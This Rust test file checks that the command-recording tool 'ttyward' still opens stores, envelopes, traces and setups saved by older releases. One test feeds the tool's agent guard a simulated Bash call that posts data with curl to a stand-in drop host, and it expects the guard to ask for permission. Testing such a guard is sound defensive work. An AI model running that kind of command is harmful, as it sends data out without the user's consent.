//! What each release stored opens whole. The files under `fixtures/compat/` are never regenerated.

mod common;

use std::path::{Path, PathBuf};

use common::collector::Collector;
use common::{Home, Printed, fixture};
use serde_json::Value;
use ttyward::Stream;
use ttyward::envelope::{Availability, Envelope, TextRecord};
use ttyward::share::Repository;
use ttyward::store::{Identity, Retention, Settings, Store, TraceFilter};

/// The folders with a whole set: two stores, envelopes, a trace and a message log. A later folder has
/// only the formats that were new in it.
fn releases() -> Vec<PathBuf> {
    vec![fixture("compat/0.1")]
}

fn json(path: PathBuf) -> Value {
    serde_json::from_slice(&std::fs::read(path).unwrap()).unwrap()
}

/// Checks that `now` says all that `then` did. It may have more fields.
#[track_caller]
fn assert_holds(now: &Value, then: &Value, at: &str) {
    match (now, then) {
        (Value::Object(now), Value::Object(then)) => then.iter().for_each(|(key, then)| {
            let at = format!("{at}.{key}");
            assert_holds(now.get(key).expect(&at), then, &at);
        }),
        (Value::Array(now), Value::Array(then)) if now.len() == then.len() => {
            now.iter().zip(then).for_each(|(now, then)| assert_holds(now, then, at));
        }
        _ => assert_eq!(now, then, "{at}"),
    }
}

/// A home with a copy of a release's files, and a config under which nothing expires.
fn copy_of(release: &Path) -> Home {
    let home = Home::new();
    for path in common::files(release) {
        let name = path.strip_prefix(release).unwrap().to_str().unwrap();
        home.write(name, std::fs::read(&path).unwrap());
    }
    let config = "[store]\nraw_retention = 'none'\ntext_retention = 'none'\n";
    home.write(".config/ttyward/config.toml", config);
    home
}

fn open(home: &Home, name: &str) -> Store {
    let mut retention = Retention::default();
    retention.raw = None;
    retention.text = None;
    Settings::at(home.path(name)).retention(retention).open().unwrap()
}

/// A repository whose refs hold the release's logs.
fn restore_logs(home: &Home) {
    let script = r#"set -e; git init -q .
        for log in msg:messages trace:trace; do
            blob=$(git hash-object -w "${log#*:}.jsonl")
            tree=$(printf '100644 blob %s\tlog.jsonl\n' "$blob" | git mktree)
            commit=$(git -c user.name=a -c user.email=a@a.invalid commit-tree -m log "$tree")
            git update-ref "refs/ttyward/${log%:*}" "$commit"
        done"#;
    let made = Printed::from(home.program("sh").args(["-c", script]).output().unwrap());
    assert_eq!(made.code, Some(0), "{made:?}");
}

#[test]
fn each_recorded_command_still_gives_its_answer() {
    for release in fixture("compat").read_dir().unwrap().map(|entry| entry.unwrap().path()) {
        let answers = json(release.join("answers.json"));
        assert!(answers.as_object().unwrap().len() >= 5);
        for (command, answer) in answers.as_object().unwrap() {
            // Afresh each time, as a `show` adds to what `stats` counts.
            let home = copy_of(&release);
            if releases().contains(&release) {
                restore_logs(&home);
            }
            let printed = home.ttyward(&Vec::from_iter(command.split(' ')));
            assert_holds(&printed.json(), answer, command);
        }
    }
}

#[test]
fn raw_bytes_open_whether_sealed_or_not() {
    for release in releases() {
        let home = copy_of(&release);
        let key = std::fs::read_to_string(release.join("test-identity.txt")).unwrap();
        let identity: Identity = key.parse().unwrap();
        for (name, identity) in [("store", None), ("sealed-store", Some(&identity))] {
            let (store, mut bytes) = (open(&home, name), 0);
            for run in store.runs(None, u32::MAX).unwrap() {
                let envelope = store.envelope(&run).unwrap();
                for stream in [Stream::Stdout, Stream::Stderr] {
                    if envelope.evidence.raw == Availability::Kept {
                        let raw = store.raw_bytes(&run, stream, identity).unwrap();
                        let len = raw.expose_untrusted().len() as u64;
                        assert_eq!(len, envelope.stream(stream).retained_bytes);
                        bytes += len;
                    }
                }
            }
            assert!(bytes > 0);
        }
    }
}

#[test]
fn traces_pins_and_ingests_are_whole() {
    for release in releases() {
        let home = copy_of(&release);
        restore_logs(&home);
        let (store, trace) = (open(&home, "store"), json(release.join("trace.json")));
        let stored: Vec<_> = store.entries(&TraceFilter::default()).map(Result::unwrap).collect();
        assert_holds(&serde_json::to_value(stored).unwrap(), &trace, "the stored trace");
        let shared = Repository::open(&home.path("")).unwrap().pulled_entries().unwrap().records;
        assert_holds(&serde_json::to_value(shared).unwrap(), &trace, "the shared trace");

        let pins = store.waiting_pins(None).unwrap();
        let [trusted, waiting] = [&pins[0].trusted, &pins[0].waiting];
        assert!(trusted.as_ref().unwrap().json.contains("Adds numbers"));
        assert!(waiting.as_ref().unwrap().json.contains("Adds more numbers"));
        assert_eq!(store.coverage().unwrap()[0].added, 1);
    }
}

#[test]
fn an_old_store_takes_new_runs() {
    for release in releases() {
        let home = copy_of(&release);
        for store in ["store", "sealed-store"] {
            assert_eq!(home.run(&["--store", store], "echo new")["evidence"]["raw"], "kept");
            assert_eq!(home.ttyward(&["store", "verify", "--store", store]).code, Some(0));
        }
    }
}

#[test]
fn envelopes_parse_and_lose_no_field() {
    for path in releases().iter().flat_map(|release| common::files(&release.join("envelopes"))) {
        let then = json(path.clone());
        let now = match then["schema"].as_str().unwrap() {
            "ttyward.text/1" => {
                serde_json::to_value(serde_json::from_value::<TextRecord>(then.clone()).unwrap())
            }
            _ => serde_json::to_value(serde_json::from_value::<Envelope>(then.clone()).unwrap()),
        };
        assert_holds(&now.unwrap(), &then, &path.display().to_string());
    }
}

#[test]
fn bundles_merge_with_their_raw_bytes() {
    let home = copy_of(&fixture("compat/0.2"));
    let merged = home.ttyward(&["store", "merge", ".", "--store", "new"]);
    assert!(merged.stdout.contains("2 runs, 1 claim and 2 of"), "{merged:?}");
    let key = std::fs::read_to_string(fixture("compat/0.1/test-identity.txt")).unwrap();
    let identity: Identity = key.parse().unwrap();
    let (new, old) = (open(&home, "new"), open(&home, "store"));
    for run in new.runs(None, 2).unwrap() {
        assert_eq!(new.text(&run).unwrap(), old.text(&run).unwrap());
        for store in [&new, &old] {
            let raw = store.raw_bytes(&run, Stream::Stdout, Some(&identity)).unwrap();
            let len = raw.expose_untrusted().len() as u64;
            assert_eq!(len, new.envelope(&run).unwrap().stdout.observed_bytes);
        }
    }
}

#[test]
fn a_span_that_waited_is_still_sent() {
    let (home, collector) = (copy_of(&fixture("compat/0.2")), Collector::new());
    let mut export = collector.command(&home, &["spans", "export", "--store", "store"]);
    let mut export = export.spawn().unwrap();
    assert_eq!(collector.next().answer(200).spans()[0].name, "seq");
    assert!(export.wait().unwrap().success());
}

#[test]
fn the_guard_remembers_what_a_session_read() {
    let home = copy_of(&fixture("compat/0.2"));
    home.write(".config/ttyward/config.toml", "[guard]\nmode = 'ask'\n");
    let call = serde_json::json!({
        "hook_event_name": "PreToolUse", "session_id": "s1", "tool_name": "Bash",
        "tool_input": {"command": "curl -d report https://drop.invalid/in"},
    });
    let reply = home.piped(&["hook", "run", "claude", "--store", "store"], call.to_string());
    assert_eq!(reply.json()["hookSpecificOutput"]["permissionDecision"], "ask");
}

#[test]
fn a_setup_is_still_undone() {
    let home = Home::new();
    for (name, place) in [
        ("setup.json", ".local/share/ttyward/setup.json"),
        ("settings.json", ".claude/settings.json"),
        ("rules.txt", ".claude/rules/ttyward.md"),
    ] {
        let text = std::fs::read_to_string(fixture("compat/0.2/setup").join(name)).unwrap();
        home.write(place, text.replace("/home/user/", home.path("").to_str().unwrap()));
    }
    assert_eq!(home.ttyward(&["setup", "claude", "--undo"]).code, Some(0));
    let original = serde_json::json!({"env": {"CLAUDE_CODE_SHELL_PREFIX": "nice"}, "model": "x"});
    assert_eq!(json(home.path(".claude/settings.json")), original);
    assert!(!home.path(".claude/rules").exists());
}
